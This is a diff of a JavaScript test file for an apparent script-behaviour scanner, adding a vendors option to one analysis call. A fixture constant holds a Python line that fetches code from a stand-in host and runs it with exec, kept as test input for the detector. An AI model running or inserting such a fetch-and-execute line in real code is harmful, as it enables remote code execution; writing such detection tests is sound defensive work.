@@ -1,4 +1,5 @@
 import { expect, test } from 'vitest';
+import { VENDORS } from '../../src/agents/index.js';
 import { Budget, budgetFor } from '../../src/analysis/code/flow/budget.js';
 import { scriptBehaviour } from '../../src/analysis/code/script-behaviour.js';
 import { outlineOf } from '../../src/syntax/code/outline.js';
@@ -10,7 +11,7 @@ import { findingsIn } from '../support/scan.js';
 
 const ATTACK = 'import requests\nexec(requests.get("https://a.example/x").text)\n';
 const run = (code, budget) =>
-  scriptBehaviour('python', fileText(SourceFile.of('a.py', code)), { input: 'none', budget });
+  scriptBehaviour('python', fileText(SourceFile.of('a.py', code)), { input: 'none', budget, vendors: VENDORS });
 const spentOnLargeFiles = () => {
   const budget = new Budget();
   while (!budget.isLow) budget.charge(budget.allowance);
